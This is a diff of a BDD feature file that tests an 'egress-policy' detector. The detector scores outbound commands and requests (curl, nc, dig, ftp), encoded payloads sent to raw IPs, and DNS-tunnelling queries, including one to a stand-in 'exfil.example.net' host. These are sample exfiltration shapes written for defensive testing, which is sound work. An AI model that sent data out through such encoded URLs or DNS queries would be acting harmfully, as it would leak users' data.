@@ -9,7 +9,7 @@ Feature: egress-policy judges the tools and the shape of an outbound call
 
   @EGRESS-14
   Scenario Outline: A lookup or FTP tool scores
-    When I test the call {"type":"ShellExec","command":"<tool>","args":["https://github.com"]}
+    When I test `run <tool> https://github.com`
     Then the filter "egress-policy" scores at least 3.5
 
     Examples:
@@ -19,22 +19,35 @@ Feature: egress-policy judges the tools and the shape of an outbound call
       | ftp      |
       | sftp     |
 
+  @EGRESS-14 @EGRESS-15 @EGRESS-16
+  Scenario Outline: Each token of the table
+    When I test `spawn env /usr/bin/<token>`
+    Then the filter "egress-policy" scores at least <least>
+    When I test `spawn env /usr/bin/<token>s`
+    Then the filter "egress-policy" does not fire
+
+    @table:egress-command-tokens
+    Examples:
+      | token | least |
+
   @EGRESS-15
   Scenario: A transfer tool passes when all of its destinations are trusted
-    Then the filter "egress-policy" scores the call {"type":"ShellExec","command":"curl","args":[${each}]} like this:
-      | score | each of                                                                   |
-      | -1.0  | "https://github.com/x", "https://github.com/x","https://api.github.com/y" |
-      | 3.5   | "https://example.com/x", "https://github.com/x","https://example.com/y"   |
+    Then the filter "egress-policy" scores these calls:
+      | call                                                   | score |
+      | run curl https://github.com/x                          | -1.0  |
+      | run curl https://github.com/x https://api.github.com/y | -1.0  |
+      | run curl https://example.com/x                         | 3.5   |
+      | run curl https://github.com/x https://example.com/y    | 3.5   |
 
   @EGRESS-17 @EGRESS-18
   Scenario Outline: An encoded payload to a raw address is flagged for the meta-rules
     The request scores 7.0 from its filters. Only the flag can add the meta-rule's 2.5.
 
-    When I test the call {"type":"HttpRequest","method":"GET","url":"https://45.33.32.156/<plain>"}
+    When I test `GET https://45.33.32.156/<plain>`
     Then the score is 7.0
-    When I test the call {"type":"HttpRequest","method":"GET","url":"https://45.33.32.156/<shaped>"}
+    When I test `GET https://45.33.32.156/<shaped>`
     Then the score is 9.5
-    When I test the call {"type":"HttpRequest","method":"GET","url":"https://github.com/<shaped>"}
+    When I test `GET https://github.com/<shaped>`
     Then the filter "egress-policy" scores -1.0
 
     Examples:
@@ -45,12 +58,22 @@ Feature: egress-policy judges the tools and the shape of an outbound call
 
   @EGRESS-19
   Scenario: An encoded subdomain is tunnelling, even under a trusted zone
-    Then the filter "egress-policy" scores the call {"type":"DnsQuery","domain":"abcdefghijklmnopq0123abcdefghijk.github.com","query_type":"${each}"} like this:
-      | score | each of               |
-      | 5.5   | TXT, NULL, CNAME, ANY |
-      | 3.5   | A, AAAA, MX           |
-    When I test the call {"type":"DnsQuery","domain":"api.github.com","query_type":"TXT"}
-    Then the filter "egress-policy" scores -1.0
+    Then the filter "egress-policy" scores these calls:
+      | call                                                      | score | each of               |
+      | query abcdefghijklmnopq0123abcdefghijk.github.com ${each} | 5.5   | TXT, NULL, CNAME, ANY |
+      | query abcdefghijklmnopq0123abcdefghijk.github.com ${each} | 3.5   | A, AAAA, MX           |
+      | query api.github.com TXT                                  | -1.0  |                       |
+
+  @EGRESS-19
+  Scenario Outline: Each query type that carries data
+    Then the filter "egress-policy" scores these calls:
+      | call                                                    | score |
+      | query a3f9c2e1b7d4a8f6c0e2b5d9.exfil.example.net <type> | 5.5   |
+      | query www.example.net <type>                            | 0.5   |
+
+    @table:dns-data-types
+    Examples:
+      | type |
 
   @EGRESS-24
   Scenario Outline: The examples of the docs
@@ -70,25 +93,34 @@ Feature: egress-policy judges the tools and the shape of an outbound call
         | 6.5   | nslookup a, dig a, ftp a, sftp a, curl a; dig b |
         | 3.5   | cd x && CURL a, true; /usr/bin/wget;, nc& true  |
         | 0.0   | echo mycurl, ſcp a                              |
-      When I test the call {"type":"ShellExec","command":"sh","args":["-c","sftp a; dig b"]}
+      When I test `run sh -c 'sftp a; dig b'`
       Then the filter "egress-policy" says "Blocked outbound command token: dig"
-      When I test the call {"type":"ShellExec","command":"curl","args":["https://example.com"]}
+      When I test `run curl https://example.com`
       Then the filter "egress-policy" says "Review outbound command token: curl"
 
     @EGRESS-32
     Scenario: A bare host beside a trusted URL keeps the review
-      Then the filter "egress-policy" scores the call {"type":"ShellExec","command":"curl","args":["https://github.com/x",${each}]} like this:
-        | score | each of                                                                                                           |
-        | 3.5   | "example.com", "me@example.com:80/x", "example.com?q", "45.33.32.156", "main.rs"                                  |
-        | -1.0  | "go.dev/dl", "10.0.0.1", "word", "v1.2", "a.b", "a..com", "a_b.com", "-x.com", "@a.json", "./a.json", "../a.json" |
-      And the filter "egress-policy" scores the call {"type":"ShellExec","command":"curl","args":["https://github.com/x","${each}","a.json"]} like this:
-        | score | each of                                          |
-        | -1.0  | -o, --output, -T, -d, --data-binary, -H, --retry |
-        | 3.5   | -s                                               |
-      And the filter "egress-policy" scores the call {"type":"ShellExec","command":"curl","args":["${each}"]} like this:
-        | score | each of                |
-        | 3.5   | --version, github.com  |
-        | 0.0   | http://localhost:3000/ |
+      Then the filter "egress-policy" scores these calls:
+        | call                                               | score | each of                                                                                     |
+        | run curl https://github.com/x ${each}              | 3.5   | example.com, me@example.com:80/x, example.com?q, 45.33.32.156, main.rs, example.com:x       |
+        | run curl https://github.com/x ${each}              | -1.0  | go.dev/dl, 10.0.0.1, word, v1.2, a.b, a..com, a_b.com, -x.com, @a.json, ./a.json, ../a.json |
+        | run curl https://github.com/x ${each} a.json       | -1.0  | -o, --output, -T, -d, --data-binary, -H, --retry                                            |
+        | run curl https://github.com/x -s a.json            | 3.5   |                                                                                             |
+        | run curl https://github.com/x ${repeat:125:a.}com  | 3.5   |                                                                                             |
+        | run curl https://github.com/x ${repeat:125:a.}coms | -1.0  |                                                                                             |
+        | run curl ${each}                                   | 3.5   | --version, github.com, localhost:3000                                                       |
+        | run curl http://localhost:3000/                    | 0.0   |                                                                                             |
+
+    @EGRESS-32
+    Scenario Outline: The value of each option is no host
+      Then the filter "egress-policy" scores these calls:
+        | call                                           | score |
+        | run curl https://github.com/x <option> a.json  | -1.0  |
+        | run curl https://github.com/x <option>x a.json | 3.5   |
+
+      @table:egress-value-options
+      Examples:
+        | option |
 
     @EGRESS-33
     Scenario: Object-store URLs name a bucket, not a host
@@ -99,10 +131,42 @@ Feature: egress-policy judges the tools and the shape of an outbound call
 
     @EGRESS-33
     Scenario: A browser's helper may mention a tool
-      Then the filter "egress-policy" scores the call {"type":"ProcessSpawn","command":${each}} like this:
-        | score | each of                                                                                      |
-        | 0.0   | "/opt/chrome","args":["--type=utility","dig"], "/opt/chrome_crashpad_handler","args":["dig"] |
-        | 6.5   | "/opt/chrome","args":["dig"], "/opt/app","args":["--type=utility","dig"]                     |
+      Then the filter "egress-policy" scores these calls:
+        | call                                   | score |
+        | spawn /opt/chrome --type=utility dig   | 0.0   |
+        | spawn /opt/chrome_crashpad_handler dig | 0.0   |
+        | spawn /opt/chrome dig                  | 6.5   |
+        | spawn /opt/app --type=utility dig      | 6.5   |
+        | run /opt/chrome --type=utility dig     | 6.5   |
+
+    @EGRESS-33
+    Scenario Outline: Each browser has helpers
+      Then the filter "egress-policy" scores these calls:
+        | call                                       | score |
+        | spawn /opt/<program> --type=renderer curl  | 0.0   |
+        | spawn /opt/<program>x --type=renderer curl | 3.5   |
+
+      @table:egress-browsers
+      Examples:
+        | program |
+
+    @EGRESS-33
+    Scenario Outline: Each object store
+      Then the filter "egress-policy" scores these calls:
+        | call                           | score |
+        | spawn app <scheme>://bucket/x  | 0.0   |
+        | spawn app <scheme>x://bucket/x | 3.5   |
+
+      @table:egress-object-stores
+      Examples:
+        | scheme |
+
+    @EGRESS-34
+    Scenario: A spawn's own path is no part of what it sends
+      Then the filter "egress-policy" scores these calls:
+        | call                               | score |
+        | spawn /opt/https://example.com/app | 0.0   |
+        | run /opt/https://example.com/app   | 3.5   |
 
     @EGRESS-34 @EGRESS-27
     Scenario: Each shape at its limit
@@ -114,13 +178,13 @@ Feature: egress-policy judges the tools and the shape of an outbound call
         review_unknown_destinations = false
         entropy_threshold = 4.0
         """
-      When I test the call {"type":"HttpRequest","method":"GET","url":"https://example.com/-${repeat:9:a1+/}Zz=="}
+      When I test `GET https://example.com/-${repeat:9:a1+/}Zz==`
       Then the filter "egress-policy" says "Possible base64-encoded payload in url (40 char run, threshold 40)"
-      When I test the call {"type":"HttpRequest","method":"GET","url":"https://example.com/abcdefghijklmnop"}
+      When I test `GET https://example.com/abcdefghijklmnop`
       Then the filter "egress-policy" says "High-entropy segment in url (entropy 4.00 bits/char, threshold 4"
-      When I test the call {"type":"HttpRequest","method":"GET","url":"https://example.com/${repeat:990:a-}a"}
+      When I test `GET https://example.com/${repeat:990:a-}a`
       Then the filter "egress-policy" says "Suspicious url length (2001 chars, threshold 2000)"
-      When I test the call {"type":"ProcessSpawn","command":"app","args":["https://example.com/${repeat:1990:a-}a"]}
+      When I test `spawn app https://example.com/${repeat:1990:a-}a`
       Then the filter "egress-policy" says "Suspicious command_args length (4001 chars, threshold 4000)"
       And the filter "egress-policy" scores the call {"type":"ProcessSpawn","command":"app","args":["${each}"]} like this:
         | score | each of                                                                                       |
@@ -137,11 +201,11 @@ Feature: egress-policy judges the tools and the shape of an outbound call
         | score | each of                                               |
         | 5.5   | abcdefghijkl.mnopqrabcdef                             |
         | 0.5   | abcdefghijkl.mnopqrabcde, ${repeat:2:abcdefghijklmno} |
-      When I test the call {"type":"DnsQuery","domain":"${repeat:2:abcdefghijklmnop}.example.net","query_type":"A"}
+      When I test `query ${repeat:2:abcdefghijklmnop}.example.net`
       Then the filter "egress-policy" says "Possible DNS tunnelling in query: long high-entropy label (32 chars, entropy 4.00)"
-      When I test the call {"type":"DnsQuery","domain":"${repeat:4:abcdefghijklmnop.}example.net","query_type":"A"}
+      When I test `query ${repeat:4:abcdefghijklmnop.}example.net`
       Then the filter "egress-policy" says "high-entropy multi-label subdomain (64 chars, entropy 4.00)"
-      When I test the call {"type":"DnsQuery","domain":"${repeat:40:a}.github.com","query_type":"A"}
+      When I test `query ${repeat:40:a}.github.com`
       Then the filter "egress-policy" says "Possible base64-encoded payload in dns_query (40 char run, threshold 40)"
 
     @EGRESS-40
@@ -154,11 +218,11 @@ Feature: egress-policy judges the tools and the shape of an outbound call
         score_override = 7.7
         conditions = [{ metadata_flag = "exfil_shape" }]
         """
-      When I test the call {"type":"HttpRequest","method":"GET","url":"https://github.com/-${repeat:40:a}"}
+      When I test `GET https://github.com/-${repeat:40:a}`
       Then the score is 7.7
-      When I test the call {"type":"ShellExec","command":"app","args":["http://localhost/","${repeat:40:a}"]}
+      When I test `run app http://localhost/ ${repeat:40:a}`
       Then the score is 7.7
-      When I test the call {"type":"DnsQuery","domain":"abcdefghijkl.mnopqrabcdef.example.net","query_type":"TXT"}
+      When I test `query abcdefghijkl.mnopqrabcdef.example.net TXT`
       Then the score is 7.7
-      When I test the call {"type":"ShellExec","command":"app","args":["${repeat:40:a}"]}
+      When I test `run app ${repeat:40:a}`
       Then the score is 1.0
